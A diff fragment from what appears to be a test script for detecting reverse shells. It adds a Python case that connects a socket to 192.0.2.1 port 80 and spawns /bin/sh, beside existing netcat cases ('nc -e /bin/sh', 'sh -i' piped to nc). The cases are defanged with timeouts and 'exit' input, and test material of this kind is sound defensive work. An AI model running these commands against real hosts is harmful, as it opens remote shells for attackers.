@@ -12,6 +12,14 @@ timeout 3 nc -e /bin/sh 192.0.2.1 80
 # fifo_shell
 echo exit | sh -i 2>&1 | nc -q 0 192.0.2.1 80
 
+# connects_then_shell
+cat >relay.py <<'END'
+import pty, socket
+held = socket.create_connection(("192.0.2.1", 80))
+pty.spawn("/bin/sh", stdin_read=lambda _: b"exit\n")
+END
+echo | timeout 20 python3 relay.py
+
 # shell_connects
 # The first act does this.
 
